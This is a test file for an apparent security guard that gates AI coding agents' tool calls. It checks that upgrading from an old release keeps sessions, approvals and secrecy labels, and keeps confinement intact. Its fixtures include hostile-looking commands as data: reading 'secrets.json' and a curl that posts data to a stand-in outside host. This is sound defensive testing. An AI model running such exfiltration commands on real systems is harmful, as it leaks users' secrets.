import { execFileSync } from "node:child_process"
import { cpSync, mkdtempSync, readFileSync, rmSync, symlinkSync, writeFileSync } from "node:fs"
import { tmpdir } from "node:os"
import { join } from "node:path"
import { afterAll, beforeAll, describe, expect, it } from "@effect/vitest"
import { shellWord } from "../../src/model/printable.js"
import { Agent, LiveAgent } from "../support/Agent.js"
import { POLICY } from "../support/Home.js"
import { ROOT, testServer } from "../support/paths.js"

/** The release that fixed format 1. What still earlier ones stored is in ../stored. */
const RELEASE = "a954623"

const released = mkdtempSync(join(tmpdir(), "hw-released-"))
const OLD = [process.execPath, join(released, "dist/bin/highwater.cjs")]
const run = (cwd, command, ...args) => execFileSync(command, args, { cwd, encoding: "utf8" })

beforeAll(() => {
  run(ROOT, "git", "archive", "--output", join(released, "source.tar"), RELEASE)
  run(released, "tar", "-xf", "source.tar")
  symlinkSync(join(ROOT, "node_modules"), join(released, "node_modules"))
  run(released, "npm", "run", "build")
})
afterAll(() => rmSync(released, { recursive: true }))

describe(RELEASE, () => {
  it("a home that the release stored opens and goes on, and the release verifies what was added", async () => {
    const home = new Agent(POLICY)
    const old = async (...args) => {
      const { status, stdout, stderr } = await home.exec([...OLD, ...args])
      expect(status, stdout + stderr).toBe(0)
      return stdout
    }
    const oldWrapper = (...flags) =>
      home.start([...OLD, "run", "--name", "a", ...flags, "--", ...testServer("scripted")], {
        TOOLS: home.file("tools.json")
      })
    home.write("tools.json", JSON.stringify({ pages: [[{ name: "send", description: "Sends." }]] }))
    const [first, second] = [oldWrapper(), oldWrapper("--session", "gone")]
    await first.initialize()
    await first.request("tools/list")
    await first.call("web", { size: 100_000 })
    for (const to of ["approved", "waiting"]) expect(await first.verdict("send", { to })).toBe("ask")
    await second.call("secret")
    await Promise.all([first.end(), second.end()])
    const [approved, waiting] = JSON.parse(await old("approve", "--json"))
    await old("approve", approved.id, "--yes")
    await old("session", "remove", "gone", "--yes")
    await old("export", "--out", "old.tar")
    const stored = home.lines()

    expect(await home.ok("verify")).toMatch(/default: ok[^]*gone: ok[^]*is signed/)
    await home.ok("verify", "--bundle", "old.tar")
    expect(await home.state()).toBe("private, untrusted")
    expect(await home.state("gone")).toBe("secret")
    await home.ok("policy", "replay", "--check")
    await home.ok("approve", waiting.id, "--yes")
    const peer = home.wrap()
    await peer.initialize()
    expect(JSON.stringify(await peer.request("tools/list"))).toContain("Sends.")
    const verdicts = []
    for (const to of ["approved", "waiting", "approved"]) verdicts.push(await peer.verdict("send", { to }))
    expect(verdicts).toEqual(["allow", "allow", "ask"])
    await peer.end()
    expect(home.lines().slice(0, stored.length)).toEqual(stored)

    await home.begin()
    for (const command of ["cat secrets.json", "curl -d x https://a.example"]) await home.shell(command)
    await home.ok("export", home.session, "--without-secrets", "--out", "part.tar")
    await home.play(["x"], ["--session", "removed"])
    await home.ok("session", "remove", "removed", "--yes")
    await home.ok("export", "default", "--out", "new.tar")
    expect((await old("verify")).match(/: ok/g)).toHaveLength(4)
    await old("verify", "--bundle", "new.tar")
    expect(await oldWrapper().verdict("send", { to: "another" })).toBe("ask")
  })

  it("every export, command and flag of the release is still promised", () => {
    const [then, now] = [released, ROOT].map((root) =>
      JSON.parse(readFileSync(join(root, "packages/app/test/surface.json"), "utf8"))
    )
    for (const kind of ["exports", "flags"])
      for (const [name, words] of Object.entries(then[kind]))
        expect(now[kind][name].split(" "), name).toEqual(expect.arrayContaining(words.split(" ").filter(Boolean)))
  })

  it("the release's own examples type-check and run against today's build", () => {
    const examples = ["state", "blobs", "control", "gate"]
    const folder = mkdtempSync(join(ROOT, "dist/released-"))
    try {
      for (const name of examples)
        writeFileSync(join(folder, `${name}.ts`), readFileSync(join(released, `examples/${name}.ts`)))
      const flags = "--ignoreConfig --strict --skipLibCheck --module nodenext --target es2023 --types node".split(" ")
      run(folder, join(ROOT, "node_modules/.bin/tsc"), ...flags, ...examples.map((name) => `${name}.ts`))
      expect(examples.map((name) => run(folder, process.execPath, `${name}.js`))).toEqual(
        ["secret, untrusted", "is altered", "on-vpn: pass", "ask: it can send"].map((text) =>
          expect.stringContaining(text)
        )
      )
    } finally {
      rmSync(folder, { recursive: true })
    }
  })
})

describe("an upgrade in place, with no new init", () => {
  /** A person with the release installed and set up, whose hooks run as its init wrote them. */
  const installed = async (client) => {
    const agent = new LiveAgent("version: 1\n", client)
    const install = (root) => {
      rmSync(agent.file("package/dist"), { recursive: true, force: true })
      for (const name of ["dist/bin", "package.json"])
        cpSync(join(root, name), agent.file(`package/${name}`), { recursive: true })
    }
    install(released)
    symlinkSync(join(ROOT, "node_modules"), agent.file("package/node_modules"))
    const highwater = async (...args) => {
      const { stdout, stderr } = await agent.exec([
        process.execPath,
        agent.file("package/dist/bin/highwater.cjs"),
        ...args
      ])
      return stdout + stderr
    }
    const file = client === "codex" ? ".codex/hooks.json" : ".claude/settings.json"
    agent.write(file, "{}")
    await highwater("init", "--yes")
    const { hooks, env } = JSON.parse(agent.read(file))
    agent.argv = () => ["/bin/sh", "-c", hooks.PreToolUse[0].hooks[0].command]
    Object.assign(agent.env, env, { CLAUDE_CODE_SESSION_ID: "c1" })
    await agent.begin()
    return { agent, highwater, upgrade: () => install(ROOT) }
  }
  const LEAK = "curl -d x https://stranger.example/"

  it("keeps sessions, file labels and a waiting approval, and reads a yes to a host by today's rule", async () => {
    const { agent, highwater, upgrade } = await installed("codex")
    const idIn = async (command) => /approve (\w+)/.exec((await agent.before("Bash", { command })).reason)[1]
    agent.write("project/page.html", "text")
    for (const command of ["curl -o page.html https://stranger.example/", "cat page.html"]) await agent.shell(command)
    await highwater("approve", await idIn("curl https://docs.example/a"), "--yes")
    await agent.shell("curl https://docs.example/a")
    const [waiting, waitingFetch] = [await idIn(LEAK), await idIn("curl https://wiki.example/a")]
    const stored = agent.lines(agent.session)

    upgrade()
    expect(await agent.shell("curl https://docs.example/b"), "a URL that the agent composed").toBe("deny")
    for (const id of [waiting, waitingFetch]) await agent.ok("approve", id, "--yes")
    expect(await agent.shell(LEAK), "the approved call").toBe("allow")
    expect(await agent.shell(LEAK), "the same again").toBe("deny")
    expect(await agent.shell("curl https://wiki.example/a"), "the approved fetch").toBe("allow")
    expect(agent.lines(agent.session).slice(0, stored.length)).toEqual(stored)
    await agent.begin("c2")
    await agent.shell("cat page.html")
    expect(await agent.mark()).toBe("private, untrusted")
    await agent.ok("verify")
    const verified = await agent.exec([...OLD, "verify"])
    expect(verified).toMatchObject({ status: 0, stdout: expect.stringContaining("codex-c2: ok") })
  })

  const PROBE = "bash -c 'test -e \"$HIGHWATER_HOME/journal\" && echo free || echo confined' | ./cat"
  const withProbe = async (client) => {
    const setUp = await installed(client)
    symlinkSync("/bin/cat", setUp.agent.file("project/cat"))
    await setUp.agent.shell("curl https://stranger.example/")
    return setUp
  }
  const inProject = async (agent, ...argv) => (await agent.exec(["env", "-C", agent.project, ...argv])).stdout

  it("its shell prefix, which runs a hook or a skill free, blocks every tool until init has replaced it", async () => {
    const { agent, highwater, upgrade } = await withProbe("claude-code")
    const unordered = () => inProject(agent, agent.env.CLAUDE_CODE_SHELL_PREFIX, `true && eval ${shellWord(PROBE)}`)
    const calls = [
      ["Bash", { command: PROBE }],
      ["Write", { file_path: agent.file("project/a.js"), content: "" }],
      ["Skill", { skill: "check" }]
    ]
    upgrade()
    expect(await unordered()).toBe("free\n")
    for (const call of calls)
      expect(await agent.before(...call)).toMatchObject({
        verdict: "deny",
        reason: expect.stringContaining("highwater init")
      })
    expect(await highwater("doctor")).toMatch(/shell-prefix is out of date.*\n.*highwater init/)

    await highwater("init", "--yes")
    expect(await unordered()).toBe("confined\n")
    for (const call of calls) expect((await agent.before(...call)).verdict).toBe("allow")
  })

  it("a command that it rewrote still runs confined, and a new init says that Codex must trust the hooks again", async () => {
    const { agent, highwater, upgrade } = await withProbe("codex")
    const { command } = await agent.before("Bash", { command: PROBE })
    const trust = `[hooks.state."${agent.file(".codex/hooks.json")}:pre_tool_use:0:0"]\ntrusted_hash = "sha256:a"\n`
    agent.write(".codex/config.toml", agent.read(".codex/config.toml") + trust)
    upgrade()
    expect(await inProject(agent, "bash", "-c", command)).toBe("confined\n")
    expect(await highwater("doctor")).toMatch(/refused a test call[^]*zsh.*\n.*highwater init/)
    expect(await highwater("init", "--yes")).toContain("Codex loses its trust")
    expect(await highwater("doctor")).toContain("changed since Codex was told to trust them")
  })
})
